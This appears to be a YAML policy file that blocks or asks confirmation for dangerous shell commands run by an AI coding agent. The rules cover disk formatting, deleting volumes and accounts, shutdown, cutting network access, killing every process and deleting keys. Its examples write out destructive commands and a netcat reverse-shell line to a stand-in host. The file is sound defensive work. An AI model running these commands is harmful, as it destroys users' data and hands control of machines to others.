version: 1
commands:
  - id: system.format-disk
    verdict: block
    run:
      - mkfs|mke2fs|fdisk
      - wipefs --all
      - wipefs --offset
      - sgdisk --zap-all
      - sgdisk --delete
      - sgdisk --new
      - sgdisk --replicate
      - sgdisk --load-backup
      - parted ... mklabel|mktable|mkpart|rm|resizepart
      - badblocks -w
      - cryptsetup luksFormat|erase|luksErase
      - diskutil erase*|zeroDisk|randomDisk|secureErase|partitionDisk|reformat
      - diskutil apfs|ap delete*|erase*
      - gpart destroy|delete
      - nvme format|sanitize
      - hdparm --security-erase
      - hdparm --security-erase-enhanced
      - mdadm --zero-superblock
      - mdadm --create
      - lvremove
      - lvm lvremove|vgremove|pvremove|pvcreate|lvreduce
      - zpool destroy|labelclear
      - zfs destroy -r
    ignoreCase: true
    reason: formats, repartitions or erases a disk
    instead: work on an image file, or ask the user to run it
    examples:
      stops: ["mkfs.ext4 /dev/sdb1", "diskutil eraseDisk APFS Empty disk2"]
      passes: ["mkfs.ext4 /tmp/disk.img", "fdisk -l /dev/sda"]

  - id: system.delete-volume
    verdict: confirm
    run:
      - zfs destroy|rollback
      - btrfs subvolume|subvol|sub delete|del
      - tmutil delete|deletelocalsnapshots
      - dmsetup remove|remove_all
      - cryptsetup luksKillSlot|luksRemoveKey
    reason: deletes a volume, a snapshot or a backup
    instead: ask the user to run it
    examples:
      stops: ["zfs destroy tank/data@monday"]
      passes: ["zfs list"]

  - id: system.shutdown
    verdict: confirm
    run:
      - shutdown|reboot
      - systemctl poweroff|reboot|halt|kexec|soft-reboot|suspend|hibernate|rescue|emergency|isolate
      - systemctl start poweroff.target|reboot.target|halt.target
      - init|telinit 0|1|6
      - launchctl|loginctl reboot|poweroff|terminate-user|kill-user
    reason: shuts down or restarts the machine, with everything that runs on it
    instead: restart only the service that needs it
    examples:
      stops: ["sudo shutdown -h now", "systemctl reboot"]
      passes: ["shutdown -c", "systemctl restart nginx"]

  - id: system.cut-access
    verdict: confirm
    run:
      - systemctl stop|disable|mask ... ssh|sshd|ssh.service|sshd.service|networking|NetworkManager|systemd-networkd|firewalld|ufw
      - service ssh|sshd|networking stop
      - iptables --flush
      - nft flush ruleset
      - ufw disable|reset
      - csrutil disable
    reason: switches off the machine's network, remote login or protection
    instead: ask the user to run it
    examples:
      stops: ["sudo systemctl stop sshd", "sudo iptables -F"]
      passes: ["systemctl status sshd", "sudo iptables -L"]

  - id: system.kill-all
    verdict: block
    reason: ends all of the user's processes, with their unsaved work
    instead: end the process that you started, by its id
    examples:
      stops: ["kill -9 -1", "pkill -f ."]
      passes: ["kill -1 4242", "pkill -f vite"]

  - id: system.killall5
    verdict: block
    run: killall5
    reason: ends every process on the machine
    instead: end the process that you started, by its id
    examples:
      stops: ["killall5 -9"]
      passes: ["killall node"]

  - id: system.kill-init
    verdict: confirm
    reason: signals the process on which the whole machine or container depends
    instead: end the process that you started, by its id
    examples:
      stops: ["kill -9 1"]
      passes: ["kill %1"]

  - id: system.crontab-remove
    verdict: confirm
    run: crontab -r
    reason: removes all of the user's scheduled jobs
    instead: remove one line, as in `crontab -l | grep -v JOB | crontab -`
    examples:
      stops: ["crontab -r"]
      passes: ["crontab -l"]

  - id: system.crontab-replace
    verdict: confirm
    reason: replaces all of the user's scheduled jobs
    instead: keep the others, as in `(crontab -l; echo JOB) | crontab -`
    examples:
      stops: ["echo '@daily true' | crontab -"]
      passes: ["(crontab -l; echo '@daily true') | crontab -"]

  - id: system.delete-home
    verdict: block
    run:
      - userdel --remove
      - sysadminctl -deleteUser
    reason: deletes an account with its home folder
    instead: lock the account, or ask the user to run it
    examples:
      stops: ["sudo userdel -r deploy"]
      passes: ["sudo usermod -L deploy"]

  - id: system.delete-account
    verdict: confirm
    run:
      - userdel
      - dscl ... -delete
    reason: deletes an account
    instead: lock the account, or ask the user to run it
    examples:
      stops: ["sudo userdel deploy"]
      passes: ["id deploy"]

  - id: system.delete-key
    verdict: confirm
    run:
      - gpg --delete-secret-keys
      - security delete-keychain
      - pass rm
    reason: deletes a private key or stored passwords, which cannot be made again
    instead: ask the user to run it
    examples:
      stops: ["gpg --delete-secret-keys ABCD1234"]
      passes: ["gpg --list-secret-keys"]

  - id: system.remote-shell
    verdict: confirm
    run: nc --exec
    reason: lets another machine run commands here
    instead: ask the user to run it
    examples:
      stops: ["nc -e /bin/sh example.com 4444"]
      passes: ["nc -z localhost 5432"]
